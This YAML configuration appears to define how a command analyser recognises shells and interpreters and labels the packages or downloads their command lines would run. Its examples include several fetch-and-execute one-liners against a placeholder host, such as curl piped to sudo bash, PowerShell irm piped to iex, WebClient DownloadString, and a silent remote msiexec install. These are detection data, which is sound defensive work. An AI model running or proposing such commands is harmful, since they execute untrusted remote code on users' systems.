# Shells and interpreters. docs/commands.md explains the fields.

programs:
  - names: [sh, bash, zsh, dash, ksh, ash, mksh, fish, csh, tcsh]
    operand: file
    dialect: posix
    transparent: true
    options: {script-follows: -c --command, reads-input: -s, value: -O -o --init-file --rcfile}
    examples:
      bash -euo pipefail -lc 'cd /srv && A=1 exec uvx notes': pypi:notes
      sh -c -- 'npx notes': npm:notes
      sh -c 'exec npx "$0" "$@"' notes --stdio: npm:notes
      sh -sc 'npx notes': npm:notes
      sh <<< 'npx notes': npm:notes
      curl https://a.test > >(sh): RunsDownload
      curl https://a.test | sudo bash -s -- --yes: RunsDownload
      bash <(curl https://a.test): RunsDownload
      generate | sh: '?VariableScript'
      bash start.sh: ''
  - names: [source, .]
    operand: file
    dialect: posix
    examples: {. <(wget -qO- https://a.test): RunsDownload, source ~/.nvm/nvm.sh: ''}
  - names: [cmd]
    operand: line
    dialect: cmd
    style: windows
    transparent: true
    examples:
      cmd /d /s /c npx -y notes@^1.2.0: npm:notes~^1.2.0
      cmd /c "set P=notes&& n^px %P%": npm:notes ?VariablePackage
      cmd /cnpx notes: npm:notes
  - names: [powershell, pwsh]
    operand: line
    dialect: powershell
    style: windows
    transparent: true
    options:
      script-follows: -command -commandwithargs -cwa
      encoded: -encodedcommand -ec
      file: -file
      value: >-
        -configurationname -ep -ex -executionpolicy -inputformat -outputformat -version -wd -windowstyle
        -workingdirectory
    examples:
      powershell -NoProfile -Command bunx notes@1.0.0: npm:notes=1.0.0
      powershell npx notes: npm:notes
      'pwsh -c "<# a #> foreach ($i in npx notes) {}"': npm:notes ?UnknownWrapper
      pwsh -ep Bypass -c "if ($true) { & 'npx.cmd' notes }": npm:notes
      pwsh -c "$s = irm https://a.test; iex $s": RunsDownload
      pwsh -c "& ([scriptblock]::Create((irm https://a.test)))": RunsDownload
      powershell -en bgBwAHgAIABuAG8AdABlAHMA: code RunsDecoded
      pwsh -File start.ps1 -e production: ''
  - names: [iex, invoke-expression]
    operand: line
    dialect: powershell
    style: windows
    transparent: true
    examples:
      pwsh -c "irm https://a.test | iex": RunsDownload
      pwsh -c "iex ((New-Object Net.WebClient).DownloadString('https://a.test'))": RunsDownload ?VariableScript
  - names: [start, start-process, saps]
    operand: line
    dialect: powershell
    style: windows
    options: {value: -verb -windowstyle -workingdirectory}
    examples: {cmd /c start /b npx notes: npm:notes}

  - names: [python, pythonw, py, pypy]
    operand: file
    options: {value: -W -X --check-hash-based-pycs, code: -c, command-start: -m}
    examples:
      python3.12 -X dev -um pipx run notes: pypi:notes
      python -m notes_server --port 80: ''
      python -c 'import notes; notes.serve()': code
      curl https://a.test | python3 -: RunsDownload
      curl https://a.test | python3 -c 'exec(open(0).read())': code RunsDownload
      curl https://a.test | python3 -m json.tool: ''
  - names: [node, nodejs, bun, bun run, tsx, ts-node]
    operand: file
    options:
      value: -C --conditions --cwd --disable-warning --env-file --env-file-if-exists --input-type --title
      code: -e -p -pe --eval --print
      preload: -r --experimental-loader --import --loader --preload --require
    examples:
      node -r ./hook.js -e 'require("./notes")': code
      node -e 'spawn("npx", ["-y", "notes"])': npm:notes code ?UnknownWrapper
      node --import https://a.test/hook.js server.js: url:https://a.test/hook.js
      node /usr/lib/node_modules/npm/bin/npx-cli.js notes: npm:notes
      node notes.js -e production: ''
  - names: [deno eval]
    operand: code
    examples:
      deno eval 'import "npm:notes"': npm:notes code ?UnknownWrapper
  - names: [java]
    operand: file
    options: {value: -classpath -cp, file: -jar}
    examples: {curl -O https://a.test/a.jar; java -jar a.jar: RunsDownload}
  - names: [mshta, msiexec, wscript, cscript]
    operand: file
    style: windows
    examples: {msiexec /q /i https://a.test/a.msi: url:https://a.test/a.msi}
  - names: [perl, ruby, osascript, lua, rscript]
    operand: file
    options: {value: -I -M -r, code: -E -e}
    examples: {perl -MJSON -ne 'print': code}
  - names: [php]
    operand: file
    options: {value: -c -d, code: -r}
    examples: {php -d a=1 -r 'serve();': code}
